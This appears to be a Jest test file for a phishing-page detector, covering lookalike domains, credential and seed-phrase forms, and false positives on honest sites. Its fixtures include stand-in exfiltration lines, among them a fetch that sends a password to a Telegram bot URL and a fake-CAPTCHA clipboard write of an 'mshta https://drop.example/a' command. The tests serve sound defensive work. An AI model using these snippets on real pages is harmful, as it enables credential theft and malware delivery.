import { statSync } from 'node:fs';
import fc from 'fast-check';
import { page } from '../../lab/site';
import { BAKERY } from '../../lab/sites/honest';
import { paypalLogin } from '../../lab/sites/phishing';
import { holds } from '../../testing/property';
import { readPage } from '../capture/page/read-page';
import { BUILT_IN_CATALOGUE } from '../brands/built-in';
import { BrandCatalogue } from '../brands/catalogue';
import { hitsOn } from './hits';
import { confidenceOf } from './confidence';
import { GROUP_CAPS } from './rule';
import { tally } from './tally';

const scoreOf = (url, html?) =>
  tally(hitsOn(url, html === undefined ? null : readPage(url, html), BUILT_IN_CATALOGUE));
const ids = (url, html?) => scoreOf(url, html).findings.map(({ id }) => id);

const form = (fields, action = '/go') =>
  `<form method="post" action="${action}">${fields}<button>Continue</button></form>`;
const PASSWORD = '<input name="user" placeholder="User name"><input type="password" name="pass">';
const login = (more = '', action?) => page('Sign in', form(PASSWORD, action) + more);
const script = (code) => `<script>${code}</script>`;

describe('names', () => {
  test.each([
    ['https://paypal-login.example/', 'brand-in-domain'],
    ['https://paypal.com.evil.example/', 'brand-in-subdomain'],
    ['https://paypa1.example/', 'lookalike-name'],
    ['https://metamsak.example/', 'lookalike-name'],
    ['https://coinbse.example/', 'lookalike-name'],
    ['https://bank.example@bad.example/', 'host-disguised-by-user-name'],
    ['http://192.0.2.1/', 'bare-ip-address'],
  ])('%s shows %s', (url, id) => {
    expect(ids(url)).toContain(id);
  });

  test('a name spelt wholly in Cyrillic look-alikes names the brand', () => {
    expect(scoreOf('https://раураӏ.example/').findings).toContainEqual(
      expect.objectContaining({
        id: 'homoglyph-name',
        description: expect.stringMatching(/PayPal/),
      }),
    );
  });

  test.each(['ballet', 'pineapple', 'purchase', 'stream'])('%s imitates no brand', (name) => {
    const { findings } = scoreOf(`https://${name}.example/`);
    expect(findings.filter(({ group }) => group === 'name')).toEqual([]);
  });

  test("there are 2,000 brands or more, and none's own login is flagged", () => {
    expect(BUILT_IN_CATALOGUE.brands.length).toBeGreaterThanOrEqual(2000);
    const flagged = BUILT_IN_CATALOGUE.brands.filter(({ name, domains }) => {
      const html = page(`Log in to ${name}`, `<h1>${name}</h1>${form(PASSWORD)}`);
      return scoreOf(`https://www.${domains[0]}/login`, html).score >= 25;
    });
    expect(flagged.map(({ name }) => name)).toEqual([]);
  });
});

describe('pages', () => {
  test.each([
    ['brand-impersonation', paypalLogin()],
    ['password-form', login()],
    ['card-form', page('Pay', form('<input name="cardnumber"><input name="cvv">'))],
    ['one-time-code-form', page('Code', form('<input autocomplete="one-time-code">'))],
    ['seed-phrase-form', page('Sync', '<textarea placeholder="Recovery phrase"></textarea>')],
    ['threatens-the-visitor', login('<p>Your account has been suspended.</p>')],
    ['posts-to-chat-bot', login(script('fetch("https://api.telegram.org/bot1/send?p=" + pass)'))],
    ['posts-to-form-relay', login('', 'https://formspree.io/f/abc')],
    ['form-posts-elsewhere', login('', 'https://collector.example/drop')],
    ['packed-page', login(script(`document.write(unescape("${'%3C'.repeat(300)}"))`))],
    ['obfuscated-script', login(script('_0x1a2b3c();'.repeat(50)))],
    ['blocks-inspection', login(script('onkeydown = (e) => e.keyCode == 123 && e.stop()'))],
    ['disguised-words', page('Sеcure pаssword', form(PASSWORD))],
    ['copied-page', `<!-- saved from url=(0030)https://www.paypal.com/signin -->${login()}`],
    ['drainer-script', page('Mint', script('window.ethereum.enable(); drainAll(account)'))],
    [
      'giveaway-lure',
      page('Airdrop', '<p>Claim your airdrop. Ends soon!</p><button>Connect wallet</button>'),
    ],
    [
      'wallet-repair-lure',
      page('Support', '<p>Validate your wallet here.</p><button>Connect wallet</button>'),
    ],
  ])('%s is found', (id, html) => {
    expect(ids('https://site.example/', html)).toContain(id);
  });

  test('where a form stands counts too', () => {
    expect(ids('https://site.weebly.com/', login())).toContain('free-host');
    expect(ids('https://site.example/wp-includes/x/', login())).toContain(
      'hidden-in-site-software',
    );
  });

  test("a brand's login is malicious anywhere but on its own domain", () => {
    expect(scoreOf('https://site.example/', paypalLogin()).score).toBeGreaterThanOrEqual(75);
    expect(scoreOf('https://sites.google.com/view/x', paypalLogin()).score).toBeGreaterThanOrEqual(
      75,
    );
    expect(scoreOf('https://www.paypal.com/signin', paypalLogin()).score).toBeLessThan(10);
  });

  test('asking for a seed phrase is malicious without any brand', () => {
    const html = page('Sync', '<textarea placeholder="Recovery phrase"></textarea>');
    expect(scoreOf('https://site.example/', html).score).toBeGreaterThanOrEqual(50);
  });

  test.each([
    ['a small shop', 'https://bakery.example/', BAKERY],
    [
      'single sign-on',
      'https://app.tasklane.example/login',
      page(
        'Sign in to Tasklane',
        `<h1>Tasklane</h1><button>Sign in with Google</button><button>Continue with Microsoft</button>${form(PASSWORD)}`,
      ),
    ],
    [
      'an article about phishing',
      'https://news.example/2026/how-to-spot-paypal-phishing',
      page(
        'How to spot a PayPal phishing e-mail',
        `<h1>How to spot a PayPal phishing e-mail</h1>${'<p>Scammers write that your account has been suspended, and ask for your password or recovery phrase. Read the address before you click, and report the message to your bank.</p>'.repeat(6)}
        <a href="/about">About</a><a href="/archive">Archive</a>`,
      ),
    ],
    [
      'a personal site on a free host',
      'https://maria-lopez.github.io/',
      page(
        'Maria Lopez',
        '<h1>Maria Lopez</h1><p>I write software and photograph birds. Here are my projects and notes.</p><a href="/projects">Projects</a><a href="https://github.com/maria">GitHub</a>',
      ),
    ],
  ])('%s is clean', (_name, url, html) => {
    expect(scoreOf(url, html).score).toBeLessThan(10);
  });

  test('an unbranded login form with demo credentials is not malicious', () => {
    const html = login('<p>Demo credentials: admin / admin</p>');
    expect(scoreOf('https://login-form-demo.vercel.app/', html).score).toBeLessThan(50);
  });
});

describe('honest pages that share a trait with scams', () => {
  const named = (title, action, more = '') => page(title, form(PASSWORD, action) + more);
  const boxes = Array.from({ length: 12 }, (_none, at) => `<input name="word${at + 1}">`).join('');
  const relayed = (field) => page('Contact', form(field, 'https://formspree.io/f/abc'));
  const OUTLOOK = 'https://mail.stadtwerke-ulm.example/owa/auth/logon.aspx';

  test.each([
    [OUTLOOK, named('Outlook', '/owa/auth.owa')],
    ['https://sso.lakeside.example/adfs/ls/', named('Sign In', '/adfs/ls/', '© 2018 Microsoft')],
    ['https://webmail.kleinbau.example/', named('Roundcube Webmail', '/?_task=login')],
    ['https://riverside.example/wp-login.php', named('Log In — WordPress', '/wp-login.php')],
  ])('the self-hosted login at %s is clean', (url, html) => {
    expect(scoreOf(url, html).score).toBeLessThan(10);
  });

  test.each([
    [OUTLOOK, 'next.php'],
    [OUTLOOK, 'https://collector.example/owa/auth.owa'],
    ['https://site.example/files/owa/auth/logon.aspx', '/owa/auth.owa'],
    ['https://outlook-login.example/owa/auth/logon.aspx', '/owa/auth.owa'],
    ['https://site.pages.dev/owa/auth/logon.aspx', '/owa/auth.owa'],
  ])('a copy of one at %s that posts to %s is malicious', (url, action) => {
    expect(scoreOf(url, named('Outlook', action)).score).toBeGreaterThanOrEqual(50);
  });

  test.each([
    [
      'a checkout that offers PayPal',
      'brand-impersonation',
      page('Checkout', `<h3>PayPal</h3><img alt="PayPal">${form('<input name="cardnumber">')}`),
    ],
    [
      'a Microsoft sign-on button',
      'brand-impersonation',
      login('<a href="/ms"><img alt="Microsoft">Sign in with your Microsoft account</a>'),
    ],
    [
      'a prompt for an authenticator app',
      'brand-impersonation',
      page('Two steps', `<h2>Google Authenticator</h2>${form('<input name="otp">')}`),
    ],
    [
      'a guide on a site with a login',
      'brand-impersonation',
      named(
        'PayPal Help | Millbrook',
        '/go',
        `<h1>PayPal login</h1>${'<p>Read on.</p>'.repeat(200)}`,
      ),
    ],
    ['a spelling test', 'seed-phrase-form', page('Spelling', form(boxes))],
    ['a certificate tool', 'seed-phrase-form', page('TLS', '<textarea name="private_key">')],
    [
      'a comment box',
      'seed-phrase-form',
      page('Blog', '<h3>Lost a seed phrase?</h3><textarea name="comment"></textarea>'),
    ],
    ['a postal PIN code', 'posts-to-form-relay', relayed('<input placeholder="PIN code">')],
    ['a donation', 'posts-to-form-relay', relayed('<input placeholder="One-time gift">')],
    ['a job application', 'posts-to-form-relay', relayed('<input name="dni">')],
    [
      'a call-back form beside a login',
      'posts-to-chat-bot',
      login(script('fetch("https://api.telegram.org/bot1/send?t=" + phone); $(".card")')),
    ],
    [
      'a staking app',
      'drainer-script',
      page('Pool', `Stake and claim rewards${script('window.ethereum; approve(MaxUint256)')}`),
    ],
  ])('%s does not show %s', (_name, id, html) => {
    expect(ids('https://millbrook.example/', html)).not.toContain(id);
  });

  test.each([
    ['seed-phrase-form', page('Restore your wallet', form(boxes))],
    ['seed-phrase-form', page('Enter your 12 words', form(boxes))],
    ['seed-phrase-form', page('Hilfe', '<textarea placeholder="Wiederherstellungsphrase">')],
    ['brand-impersonation', page('PayPal Checkout', form('<input name="cardnumber">'))],
    ['brand-impersonation', named('Inloggen bij Mijn ING', '/go')],
    [
      'posts-to-chat-bot',
      login(script(`send(atob("${btoa('https://api.telegram.org/')}"), pass)`)),
    ],
    ['packed-page', script(`var s = "${'%3C'.repeat(300)}"; document.write(unescape(s))`)],
  ])('%s is still found in the scam (%#)', (id, html) => {
    expect(ids('https://millbrook.example/', html)).toContain(id);
  });

  test('the model alone never makes a page critical', () => {
    expect(scoreOf('https://media.tomhome.duckdns.org/web/', login()).score).toBeLessThan(75);
  });
});

describe('pretexts', () => {
  const STEPS =
    '<p>Verify you are human: press the Windows Key + R, then Ctrl + V, then Enter.</p>';
  const COPY = script('navigator.clipboard.writeText("mshta https://drop.example/a")');
  const field = (label) =>
    page('Home', `<form><input name="a"><label>${label}</label><input name="b"></form>`);

  test.each([
    ['fake-captcha', 'https://site.example/', page('Just a moment', STEPS)],
    [
      'fake-captcha',
      'https://site.example/',
      page('Bakery', STEPS + '<p>Fresh bread daily.</p>'.repeat(100) + COPY),
    ],
    [
      'fake-captcha',
      'https://site.example/',
      page('reCAPTCHA', 'Press <kbd>Win</kbd>+<kbd>R</kbd> and paste the code.'),
    ],
    ['brand-notice-on-free-host', 'https://linktr.ee/x', page('x', 'Yahoo mail upgrade required')],
    ['account-pretext', 'https://site.example/', page('Note', 'Click here to verify your details')],
    [
      'host-warning',
      'https://site.example/',
      page('Suspected phishing site', 'This website has been reported for potential phishing.'),
    ],
    ['short-link-stopped', 'https://bit.ly/abc', page('Notice', 'This link has been disabled.')],
    [
      'free-host',
      'https://site.weebly.com/',
      page('Home', '<form><input name="a"><input name="b"><button>Sign in</button></form>'),
    ],
    ...['Passwr*d', 'Pàsswórd', 'Mot-passe'].map((label) => [
      'password-form',
      'https://site.example/',
      field(label),
    ]),
  ])('%s is found (%#)', (id, url, html) => {
    expect(ids(url, html)).toContain(id);
  });

  test.each([
    ['fake-captcha', 'https://site.example/', page('Help', 'Press Win+R and paste winver.')],
    ['fake-captcha', 'https://site.example/', page('How fake CAPTCHAs work', STEPS.repeat(3))],
    ['fake-captcha', 'https://site.example/', page('Just a moment', 'Verify you are human.')],
    ['brand-notice-on-free-host', 'https://site.vercel.app/', page('Log in with Spotify', 'Hello')],
    ['brand-notice-on-free-host', 'https://site.vercel.app/', page('Orange Cafe login', 'Hello')],
    ['host-warning', 'https://site.example/', page('Moved', 'This page has been removed.')],
    ['short-link-stopped', 'https://t.co/abc', script('location.replace("https://a.example/")')],
  ])('%s is not found in an honest page (%#)', (id, url, html) => {
    expect(ids(url, html)).not.toContain(id);
  });
});

// These pages are model-written.
describe('small honest sites', () => {
  const SHOP_GATE = form('<input type="password" name="password">', '/password');
  const INTRODUCTION = page('Sam', "<p>Hi, I'm Sam. I study in Leeds and like climbing.</p>");

  test.each([
    [
      'https://app.tidepool.fi/',
      page(
        'Tidepool',
        '<a href="/pools">Pools</a><a href="/docs">Docs</a><button>Connect wallet</button><p>Swap tokens and provide liquidity. Audited and open source.</p>',
      ),
    ],
    ['https://tomflix.duckdns.org/web/', page('Jellyfin', form(PASSWORD))],
    ['https://plant-pal.vercel.app/login', page('PlantPal', `Water your plants${form(PASSWORD)}`)],
    ['https://tasklane.vercel.app/login', login('<button>Sign in with Google</button>')],
    ['https://x7k2-9q.myshopify.com/password', page('Willow', `Opening soon${SHOP_GATE}`)],
    ['https://thebigday-0614.weebly.com/', page('Anna & Tom', 'We are getting married in June.')],
    ['https://sam1987.wixsite.com/my-site', INTRODUCTION],
    ['https://sam.test/', INTRODUCTION],
    [
      'https://samsec.github.io/paypal-phishing.html',
      page(
        'How to spot PayPal phishing',
        '<p>They ask you to verify your account and confirm your password.</p>'.repeat(4),
      ),
    ],
  ])('%s is clean', (url, html) => {
    expect(scoreOf(url, html).score).toBeLessThan(10);
  });

  test.each([
    ['Jellyfin', form(PASSWORD, 'https://formspree.io/f/abc')],
    ['PlantPal', form('<textarea placeholder="Recovery phrase"></textarea>')],
    ['About phishing', paypalLogin()],
  ])('the title "%s" does not silence a rule', (title, body) => {
    expect(scoreOf('https://plantpal.vercel.app/', page(title, body)).score).toBeGreaterThanOrEqual(
      50,
    );
  });
});

describe('the model', () => {
  test('says what weighed most', () => {
    const { findings } = scoreOf('https://secure-login-verify8823.xkqzvw.top/a8Fk2/index.php');
    const { factors } = findings.find(({ id }) => id === 'learned-model');
    expect(factors.length).toBeGreaterThan(0);
  });

  test("ignores what only tells one dataset's crawler from another's", () => {
    const saved = (folder) => page('Webmail', `<img src="${folder}/a.png">${form(PASSWORD)}`);
    const scores = [
      scoreOf('https://xk-mail93.example/', saved('img')),
      scoreOf('http://www.xk-mail93.example:8080/', saved('local_resources')),
      scoreOf('https://xk-mail93.example/', saved('https://xk-mail93.example/resources')),
    ].map(({ score }) => score);
    expect(new Set(scores).size).toBe(1);
  });

  test('weighs under 5 MB', () => {
    expect(statSync(`${__dirname}/model/weights.json`).size).toBeLessThan(5_000_000);
  });

  test('is more confident of a higher score, and never certain', () => {
    const confidences = Array.from({ length: 101 }, (_none, score) => confidenceOf(score));
    expect(confidences).toEqual(confidences.toSorted((a, b) => a - b));
    expect(confidenceOf(100)).toBeLessThan(100);
    expect(confidenceOf(75)).toBeGreaterThan(confidenceOf(10));
  });
});

const sum = (findings) => findings.reduce((total, { points }) => total + points, 0);

test('any address and page get a score in which every point has a reason', () => {
  holds(
    fc.property(fc.webUrl({ withQueryParameters: true }), fc.string(), (url, text) => {
      fc.pre(URL.canParse(url));
      const { score, findings } = scoreOf(url, page(text, login(text)));
      expect(sum(findings)).toBe(score);
      expect(findings.filter(({ description, evidence }) => !description || !evidence)).toEqual([]);
    }),
  );
});

test('the points add up to the score, within every cap', () => {
  const hit = fc.record({ group: fc.constantFrom(...Object.keys(GROUP_CAPS)), points: fc.nat(90) });
  holds(
    fc.property(fc.array(hit), (hits) => {
      const { score, findings } = tally(
        hits.map((one) => ({ ...one, id: 'a', description: '', evidence: '' })),
      );
      expect(sum(findings)).toBe(score);
      expect(score).toBeLessThanOrEqual(100);
      for (const [group, cap] of Object.entries(GROUP_CAPS)) {
        expect(sum(findings.filter((finding) => finding.group === group))).toBeLessThanOrEqual(cap);
      }
    }),
  );
});

test('the catalogue that is passed in decides which brands can be imitated', () => {
  const names = [{ text: 'Valleymart', isOrdinary: false }];
  const valley = new BrandCatalogue([
    { name: 'Valleymart', names, domains: ['valleymart.example'] },
  ]);
  const html = page('Log in to Valleymart', `<h1>Valleymart</h1>${form(PASSWORD)}`);
  const imitated = (url, catalogue) => [
    ...new Set(
      hitsOn(url, readPage(url, html), catalogue).flatMap(({ brand }) => brand?.name ?? []),
    ),
  ];

  expect(imitated('https://valleymrat.example/', valley)).toEqual(['Valleymart']);
  expect(imitated('https://valleymart.example/', valley)).toEqual([]);
  expect(imitated('https://valleymrat.example/', BUILT_IN_CATALOGUE)).toEqual([]);
  expect(imitated('https://paypa1.example/', new BrandCatalogue([]))).toEqual([]);
});
